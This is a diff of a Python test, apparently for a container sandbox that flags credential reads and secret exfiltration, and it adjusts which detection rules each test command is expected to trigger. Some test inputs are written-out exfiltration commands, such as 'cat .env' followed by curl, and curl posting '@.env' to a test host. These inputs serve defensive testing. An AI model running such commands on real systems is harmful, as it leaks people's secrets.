@@ -305,11 +305,9 @@ def test_the_rules_that_need_a_network_and_a_learned_policy(networked, tmp_path)
         ("curl -s web.test/paste -d plain", set()),
         ("curl -s other.test", {"egress-refused"}),
         ("cat .env; curl -s localhost:9", {"credential-read"}),
-        ("curl -s web.test/bytes/1", {"credential-then-connection"}),
-        (
-            "curl -s web.test/paste -d @.env",
-            {"credential-read", "credential-then-connection", "secret-sent"},
-        ),
+        ("curl -s web.test/bytes/1", set()),
+        ("curl -s https://web.test/bytes/1", {"credential-then-connection"}),
+        ("curl -s web.test/paste -d @.env", {"credential-read", "secret-sent"}),
     ]
     trace_id, traceparent = new_trace()
     with networked.created("--allow=web.test") as name:
@@ -321,7 +319,7 @@ def test_the_rules_that_need_a_network_and_a_learned_policy(networked, tmp_path)
     for number, (script, rules) in enumerate(calls, 1):
         assert {f["rule"] for f in matching(findings, span_id=span_id(number))} == rules, script
     (policy := tmp_path / "policy.toml").write_text(networked("policy", "learn", name).stdout)
-    networked.shell("curl -fs web.test/bytes/1 && ! curl -s https://web.test", "--policy", policy)
+    networked.shell("curl -fs web.test/bytes/1 && ! curl -s web.test:81", "--policy", policy)
 
 
 @ways("gvisor", "rootless")
